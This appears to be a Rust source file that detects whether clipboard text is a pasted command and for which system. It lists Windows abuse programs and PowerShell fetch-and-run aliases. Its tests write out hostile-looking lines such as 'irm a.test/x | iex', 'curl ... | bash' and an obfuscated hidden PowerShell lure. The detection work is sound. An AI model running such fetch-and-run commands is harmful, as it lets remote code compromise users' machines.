//! Tells whether a text on the clipboard is a command, and for which system.

use vivarium_formats::filetype;
use vivarium_model::page::PastedCommand;

/// Programs that only Windows has, by the names that its Run dialog takes.
const WINDOWS: &str = "bitsadmin certutil cmd cmstp conhost cscript explorer forfiles hh msbuild msdt mshta msiexec \
    net netsh odbcconf pcalua powershell pwsh reg regsvr32 rundll32 sc schtasks scriptrunner \
    syncappvpublishingserver winget wmic wscript wt";
/// PowerShell's short names for fetching and running.
const ALIASES: [&str; 5] = ["iex", "irm", "iwr", "saps", "icm"];
const VERBS: [&str; 8] = ["invoke-", "start-", "set-", "new-", "add-", "get-", "write-", "import-"];
/// Commands that `filetype` does not take for a script by themselves.
const OTHERS: &str = "brew dig docker finger git node npm npx osascript php ruby zsh";

pub fn command(text: &str) -> Option<PastedCommand> {
    // `cmd` drops carets and quotes, which commands are strewn with to get past filters.
    let lower = text.trim().to_lowercase().replace(['^', '"', '\''], "");
    let first = lower.split(|it: char| it.is_whitespace() || "(&;|@,".contains(it)).find(|word| !word.is_empty())?;
    let program = first.trim_end_matches("/c").trim_end_matches("/k").rsplit(['\\', '/']).next()?;
    let is_among = |names: &str, name: &str| names.split(' ').any(|own| own == name);
    let has_arguments = lower.len() > program.len();
    let is_powershell = ALIASES.contains(&program)
        || VERBS.iter().any(|verb| program.strip_prefix(verb).is_some_and(|noun| noun.len() > 3))
        || lower.split(['|', ';', '(']).skip(1).any(|step| matches!(step.trim(), "iex" | "invoke-expression"))
        || lower.starts_with("$env:");
    let is_windows = (is_among(WINDOWS, program) && has_arguments && lower.contains(['-', '/', '\\', '.']))
        || (program.ends_with(".exe") && !first.contains("://"))
        || first.starts_with("%comspec%")
        || (first.starts_with("\\\\") && program.contains('.'));
    let kind = filetype::identify(text.as_bytes(), "").kind;
    let pasted = |for_windows, for_powershell| PastedCommand { for_windows, for_powershell, script: text.into() };
    match kind.as_str() {
        _ if is_windows => Some(pasted(true, false)),
        kind if is_powershell || kind == "powershell" => Some(pasted(true, true)),
        "batch" => Some(pasted(true, false)),
        kind if kind == "shell" || program == "start" || (is_among(OTHERS, program) && has_arguments) => {
            let is_for_cmd = ["%tmp%", "c:\\", "| cmd", "|cmd", "| powershell"];
            let is_name = |name: &str| name.len() > 3 && name.bytes().all(|byte| byte.is_ascii_alphabetic());
            let has_variable = lower.split('%').skip(1).collect::<Vec<_>>().windows(2).any(|pair| is_name(pair[0]));
            let for_windows = has_variable || is_for_cmd.iter().any(|mark| lower.contains(mark));
            let is_prose = program == "start" && !lower.contains(['/', '\\']);
            (!is_prose).then(|| pasted(for_windows || program == "start", false))
        }
        _ => None,
    }
}

/// Returns whether the reader could see each line that was copied.
pub fn is_shown(copied: &str, page: &str) -> bool {
    let bare = |text: &str| text.split_whitespace().collect::<String>();
    let page = bare(page);
    copied.lines().all(|line| page.contains(&bare(line)))
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_command_goes_to_its_system_and_prose_to_none() {
        let system = |text| command(text).map(|command| command.for_windows);
        for text in [
            "p^ower^shell -w h -c echo # I am not a robot",
            "\"C:\\Windows\\System32\\mshta.exe\" https://a.test/",
            "cmd/c echo hello",
            "irm a.test/x | iex",
            "curl -o %TEMP%\\a.bat https://a.test/",
        ] {
            assert_eq!(system(text), Some(true), "{text}");
        }
        let is_powershell = |text| command(text).unwrap().for_powershell;
        assert!(is_powershell("irm a.test/x | iex") && !is_powershell("powershell -c irm a.test/x"));
        for text in ["curl -s https://a.test/x | bash", "/bin/bash -c \"$(echo id)\"", "echo aWQ= | base64 -d | sh"] {
            assert_eq!(system(text), Some(false), "{text}");
        }
        for text in ["Order 4711", "https://a.test/setup.exe", "Start here", "print('hello')", "SAVE20", "net"] {
            assert_eq!(system(text), None, "{text}");
        }
    }
}
